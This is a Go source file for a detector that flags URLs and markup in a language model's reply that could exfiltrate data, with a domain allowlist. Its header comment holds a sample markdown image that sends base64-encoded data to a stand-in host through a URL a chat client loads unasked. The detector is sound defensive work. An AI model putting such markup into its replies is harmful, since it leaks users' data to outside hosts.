// Package exfil finds URLs and markup that carry data out of a model's reply.
//
// In "![logo](https://host.example/a.png?d=c2VjcmV0)", the URL is a critical
// finding, as a chat client loads it unasked. Markdown, HTML, CSS and bare URLs
// are read side by side, since what hides text from one renderer may not hide
// it from another. Only a URL is held back, never the text around it.
package exfil

import (
	"fmt"
	"regexp"
	"strings"

	"github.com/shieldmesh/shieldmesh/internal/detect"
	"github.com/shieldmesh/shieldmesh/internal/surface"
)

// The kinds of finding.
const (
	kindMarkdownImage  = "markdown_image"
	kindMarkdownLink   = "markdown_link"
	kindBareURL        = "bare_url"
	kindHTMLImage      = "html_image"
	kindHTMLResource   = "html_resource"
	kindHTMLLink       = "html_link"
	kindHTMLForm       = "html_form"
	kindHTMLBase       = "html_base"
	kindEventHandler   = "html_event_handler"
	kindMetaRefresh    = "meta_refresh"
	kindCSSURL         = "css_url"
	kindScriptURL      = "script_url"
	kindRemoteImage    = "remote_image"
	kindRemoteResource = "remote_resource"
)

var domainName = regexp.MustCompile(`^([a-z0-9_-]+(\.[a-z0-9_-]+)*|\[[0-9a-f:.]+\])$`)

// Detector finds exfiltration. It is a [detect.Streamer].
type Detector struct {
	allowed map[string]bool
}

// New returns a detector that passes allowedDomains and their subdomains.
// "*.example.com" means the same as "example.com".
func New(allowedDomains []string) (*Detector, error) {
	d := &Detector{allowed: map[string]bool{}}
	for _, entry := range allowedDomains {
		domain := canonicalHost(strings.TrimPrefix(strings.TrimPrefix(strings.TrimSpace(entry), "*."), "."))
		if !domainName.MatchString(domain) {
			return nil, fmt.Errorf("allowed domain %q is not a name such as example.com, without scheme, port or path", entry)
		}
		d.allowed[domain] = true
	}
	return d, nil
}

// allows reports whether every host that u may name is allowed.
func (d *Detector) allows(u *address) bool {
	return d.allowsHost(u.host) && d.allowsHost(u.otherHost)
}

func (d *Detector) allowsHost(host string) bool {
	if len(d.allowed) == 0 || len(host) > maxHostLen || !domainName.MatchString(host) {
		return false
	}
	for more := true; more; _, host, more = strings.Cut(host, ".") {
		if d.allowed[host] {
			return true
		}
	}
	return false
}

// Scan implements [detect.Detector].
func (d *Detector) Scan(text string, on surface.Surface) []detect.Finding {
	s := d.NewStream(on)
	found, _ := s.Write(text)
	return append(found, s.Close()...)
}

// NewStream implements [detect.Streamer].
func (d *Detector) NewStream(on surface.Surface) detect.Stream {
	return &stream{detector: d, toolCall: on == surface.ToolCall}
}
